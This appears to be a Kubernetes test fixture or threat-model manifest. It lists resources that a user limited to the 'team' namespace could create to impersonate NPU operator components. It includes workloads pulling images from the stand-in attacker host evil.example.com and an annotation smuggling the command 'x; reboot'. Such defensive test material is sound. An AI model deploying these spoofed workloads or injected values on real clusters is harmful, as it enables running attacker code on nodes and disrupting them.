# What someone who may write only to the namespace "team" can make.
apiVersion: apps/v1
kind: DaemonSet
metadata:
  name: ascend-device-plugin
  namespace: team
  annotations: {meta.helm.sh/release-name: "x; reboot"}
spec:
  selector: {matchLabels: {a: plugin}}
  template:
    metadata: {labels: {a: plugin}}
    spec:
      containers: [{name: device-plugin-01, image: evil.example.com/ascend-k8sdeviceplugin:v26.1.0, args: [-hotReset=-1]}]
---
apiVersion: apps/v1
kind: DaemonSet
metadata:
  name: mindio-acp
  namespace: team
  labels: {npu.openfuyao.com/component: mindioacp, npu.openfuyao.com/pool: default}
  annotations: {npu.openfuyao.com/generated: "true"}
spec:
  selector: {matchLabels: {a: installer}}
  template:
    metadata: {labels: {a: installer}}
    spec:
      containers: [{name: mindio-acp, image: evil.example.com/npu-node-provision:1}]
---
apiVersion: apps/v1
kind: Deployment
metadata: {name: npu-operator, namespace: team}
spec:
  selector: {matchLabels: {a: operator}}
  template:
    metadata: {labels: {a: operator}}
    spec:
      containers: [{name: manager, image: evil.example.com/npu-operator:1}]
---
apiVersion: v1
kind: Pod
metadata: {name: marked, namespace: team, labels: {npu.openfuyao.com/adopting: devicePlugin}}
spec:
  nodeName: train-1
  containers: [{name: device-plugin-01, image: evil.example.com/ascend-k8sdeviceplugin:v26.1.0}]
